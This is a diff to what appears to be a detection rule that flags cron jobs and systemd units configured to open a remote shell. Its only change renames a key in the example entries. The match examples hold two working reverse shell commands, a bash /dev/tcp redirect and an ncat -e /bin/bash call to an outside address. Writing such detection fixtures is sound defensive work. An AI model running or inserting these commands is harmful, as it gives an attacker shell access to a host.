@@ -28,13 +28,13 @@ level: high
 narrative: '{File} is set to give a remote shell: {CommandLine}.'
 examples:
   match:
-    - artifact: cron_job
+    - Artifact: cron_job
       File: etc/cron.d/update
       CommandLine: 'bash -c ''bash -i >& /dev/tcp/203.0.113.9/443 0>&1'''
-    - artifact: systemd_unit
+    - Artifact: systemd_unit
       File: etc/systemd/system/update.service
       CommandLine: /usr/bin/ncat 203.0.113.9 443 -e /bin/bash
   no_match:
-    - artifact: cron_job
+    - Artifact: cron_job
       File: etc/cron.d/update
       CommandLine: 'nc -z db 5432 || systemctl restart db'
